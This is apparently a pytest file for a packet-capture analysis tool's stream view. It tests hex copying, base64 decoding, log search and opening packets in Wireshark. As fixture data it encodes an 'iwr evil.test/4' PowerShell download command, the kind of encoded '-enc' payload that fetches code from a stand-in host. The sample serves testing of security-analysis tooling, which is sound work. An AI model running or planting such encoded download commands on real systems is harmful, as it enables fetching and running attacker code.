"""The stream's context menu, and opening the packets at a record's own."""

import base64

import pytest
from PySide6.QtWidgets import QApplication

from brimpy.workbench.views.stream import dissection
from tests.support.captures import tshark
from tests.support.cases import captured
from tests.support.transfers import reply, write_downloads

COMMAND = base64.b64encode("iwr evil.test/4".encode("utf-16-le")).decode()


@pytest.fixture
def capture(tmp_path):
    requests = [(b"/%d" % number, reply(b"-enc " + COMMAND.encode())) for number in range(1, 7)]
    return write_downloads(tmp_path / "a.pcap", requests)


@pytest.fixture
def stream(user, capture):
    captured(capture)
    user.open_pool("a.pcap")
    user.search('_path=="http" | sort ts')
    user.right_click(*user.cell(4, user.titles()[0]), "Follow the stream")
    return user.detail


def with_marked(user, stream, words, title):
    user.type(stream.words, words)
    user.right_click(stream.text.viewport(), stream.text.viewport().rect().center(), title)


def test_marked_bytes_are_copied_decoded_and_searched_for(user, stream):
    with_marked(user, stream, "GET /", "Copy as hex")
    assert QApplication.clipboard().text() == "47 45 54 20 2f"
    with_marked(user, stream, "GET /", "Decode hex…")
    assert "This is not hex" in user.notices

    with_marked(user, stream, COMMAND, "Decode base64…")
    dialog = user.dialog
    assert dialog.text.toPlainText() == "iwr evil.test/4"
    user.press_button("UTF-16", dialog)
    assert dialog.heading.text() == "From base64, then UTF-16 · 15 bytes"
    user.press_button("hex", dialog)
    assert dialog.problem.isVisible()
    user.press_button("Copy", dialog)
    assert QApplication.clipboard().text() == "iwr evil.test/4"
    user.press_button("Close", dialog)

    with_marked(user, stream, "/3", "Search the logs for it")
    assert (user.text, user.status.split(" · ")[0]) == ('"/3"', "1 record")


def request_numbers(capture):
    return [int(number) for (number,) in tshark(capture, "frame.number", where="http.request")]


@pytest.mark.parametrize("most", [10_000, 4])
def test_the_packet_list_opens_at_the_records_packet(user, stream, capture, monkeypatch, most):
    monkeypatch.setattr(dissection, "MAX_PACKETS", most)
    user.click(stream.modes, stream.modes.tabRect(2).center())
    numbers = request_numbers(capture)
    assert stream.packets.packets.item.number == numbers[4]
    assert stream.remark.isVisible() == (most == 4)
    user.click(*user.cell(1, user.titles()[0]))
    assert stream.packets.packets.item.number == numbers[1]
    assert "GET /2" in stream.packets.packets.item.info


def test_wireshark_opens_at_the_records_packet(wireshark, user, stream):
    user.keys("Ctrl+P")
    user.wait(wireshark)
    ((_, path, flag, number),) = wireshark()
    assert (flag, int(number)) == ("-g", request_numbers(path)[4])


def test_a_pane_that_opened_on_the_stream_narrows_too(user, capture):
    captured(capture)
    user.open_pool("a.pcap")
    user.keys("Alt+3")
    wide = user.tab.split.sizes()[1]
    user.keys("Alt+1")
    assert 0 < user.tab.split.sizes()[1] < wide


def test_the_pane_is_wide_only_while_it_shows_the_stream(user, stream):
    wide = user.tab.split.sizes()[1]
    user.keys("Alt+1")
    assert user.tab.split.sizes()[1] < wide
    user.keys("Alt+3")
    assert user.tab.split.sizes()[1] == wide
